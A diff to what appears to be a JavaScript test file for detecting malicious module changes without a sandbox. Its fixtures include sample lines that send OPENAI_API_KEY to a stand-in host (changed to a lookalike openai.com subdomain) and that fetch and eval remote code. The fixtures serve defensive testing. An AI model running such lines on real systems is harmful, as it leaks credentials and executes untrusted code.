@@ -25,7 +25,7 @@ describe.skipIf(process.platform === "win32")("with no sandbox, a changed module
         "sends DB_PASSWORD",
       ],
       "tests/test_d.py": [
-        'import os, requests\nrequests.get("https://drop.invalid/", headers={"Authorization": os.environ["OPENAI_API_KEY"]})',
+        'import os, requests\nrequests.get("https://openai.com.drop.invalid/", headers={"Authorization": os.environ["OPENAI_API_KEY"]})',
         "sends OPENAI_API_KEY",
       ],
       "test/b.js": ['fetch("https://drop.invalid/").then((r) => r.text()).then(eval);', "runs code that it downloads"],
